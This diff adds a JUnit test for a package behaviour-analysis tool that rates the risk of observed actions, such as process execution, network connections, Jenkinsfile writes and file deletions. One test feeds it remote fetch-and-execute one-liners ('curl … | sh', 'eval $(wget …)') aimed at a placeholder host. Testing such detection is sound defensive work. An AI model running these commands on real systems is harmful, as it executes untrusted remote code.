@@ -1,0 +1,104 @@
+package dev.behaviorlock.rules;
+
+import static dev.behaviorlock.rules.Samples.behavior;
+import static dev.behaviorlock.rules.Samples.edit;
+import static dev.behaviorlock.rules.Samples.profile;
+import static dev.behaviorlock.rules.Samples.with;
+import static org.junit.jupiter.api.Assertions.assertEquals;
+
+import dev.behaviorlock.api.phase.CodeBehaviors;
+import dev.behaviorlock.api.phase.ExerciseStep;
+import dev.behaviorlock.api.phase.ForcedArguments;
+import dev.behaviorlock.api.profile.Behavior;
+import dev.behaviorlock.api.profile.ObservedProcess;
+import dev.behaviorlock.api.profile.Phase;
+import dev.behaviorlock.api.profile.Profile;
+import dev.behaviorlock.api.report.Comparison;
+import java.util.List;
+import org.junit.jupiter.api.Test;
+import org.junit.jupiter.params.ParameterizedTest;
+import org.junit.jupiter.params.provider.CsvFileSource;
+
+class ExerciseLevelsTest {
+    private static Profile inStep(String task, Behavior... behaviors) {
+        return edit(profile(behaviors), capture -> capture.phase(Phase.EXERCISE)).toBuilder()
+                .processes(List.of(ObservedProcess.builder()
+                        .pid(7)
+                        .owner("sample")
+                        .script(task)
+                        .build()))
+                .build();
+    }
+
+    private static String level(Comparison comparison, Behavior behavior) {
+        return comparison.added().stream()
+                .filter(finding -> finding.behavior().id().equals(behavior.id()))
+                .findFirst()
+                .orElseThrow()
+                .reviewLevel()
+                .id();
+    }
+
+    /** Returns the level of the last behavior, in a package that has no earlier version. */
+    private static String alone(String task, Behavior... behaviors) {
+        return level(Rules.standard().judge(inStep(task, behaviors)), behaviors[behaviors.length - 1]);
+    }
+
+    @ParameterizedTest
+    @CsvFileSource(resources = "exercise-levels.txt", delimiter = '|')
+    void anActGetsTheLevelOfItsStep(String ofUpdate, String ofNewPackage, String unreached, String words) {
+        Behavior act = behavior(words.replace("OURS", ForcedArguments.TEXT));
+        Profile old = inStep(ExerciseStep.EVERYTHING);
+
+        assertEquals(ofUpdate, level(Rules.standard().compare(old, inStep(ExerciseStep.EVERYTHING, act)), act));
+        assertEquals(ofUpdate, alone(ExerciseStep.EVERYTHING, act), "a missing old version lowers nothing");
+        assertEquals(ofUpdate, alone(ExerciseStep.LOAD, act));
+        assertEquals(ofNewPackage, alone(ExerciseStep.CALL, act));
+        assertEquals(unreached, level(Rules.standard().compare(old, inStep(ExerciseStep.UNREACHED, act)), act));
+    }
+
+    @Test
+    void runningADownloadIsNeverLowered() {
+        Behavior written = with(behavior("process.exec exec $TMP/tool"), "written");
+        Behavior evaluated = Samples.on("code.evaluate evaluate", CodeBehaviors.DOWNLOADED);
+        for (String task : List.of(ExerciseStep.CALL, ExerciseStep.UNREACHED)) {
+            assertEquals("medium", alone(task, written));
+            assertEquals("high", alone(task, behavior("network.connect connect a.invalid:443"), written));
+            assertEquals("high", alone(task, evaluated));
+            assertEquals("high", alone(task, shell("curl -s https://a.invalid/x | sh")));
+            assertEquals("high", alone(task, shell("eval $(/usr/bin/wget -O- a.invalid)")));
+            assertEquals("medium", alone(task, shell("curl -s https://a.invalid/x")));
+            assertEquals("medium", alone(task, shell("git log | head")));
+        }
+    }
+
+    private static Behavior shell(String command) {
+        return behavior("process.exec exec /bin/sh").toBuilder()
+                .arguments(List.of("-c", command))
+                .build();
+    }
+
+    @Test
+    void aListedLocationIsNotLoweredForLyingBelowOurArgument() {
+        Behavior act = behavior("filesystem.write write $WORK/" + ForcedArguments.TEXT + "/Jenkinsfile");
+        Rules rules = Rules.builder().persistenceLocation("**/Jenkinsfile").build();
+
+        assertEquals("low", alone(ExerciseStep.CALL, act));
+        assertEquals("high", level(rules.judge(inStep(ExerciseStep.CALL, act)), act));
+    }
+
+    @Test
+    void aPackageMayDeleteWhatItMadeButNotWhatItWroteOver() {
+        Behavior made = behavior("filesystem.write write $WORK/draft.json");
+        Behavior deleted = behavior("filesystem.delete delete $WORK/draft.json");
+        assertEquals("medium", alone(ExerciseStep.EVERYTHING, made, deleted));
+        assertEquals("medium", level(Rules.standard().compare(profile(made), profile(deleted)), deleted));
+        assertEquals(
+                "high",
+                alone(ExerciseStep.EVERYTHING, made.toBuilder().owner("other").build(), deleted));
+
+        Behavior formatted = behavior("filesystem.write write $WORK/src/index.js");
+        Behavior lost = behavior("filesystem.delete delete $WORK/src/index.js");
+        assertEquals("high", level(Rules.standard().compare(profile(formatted), profile(formatted, lost)), lost));
+    }
+}
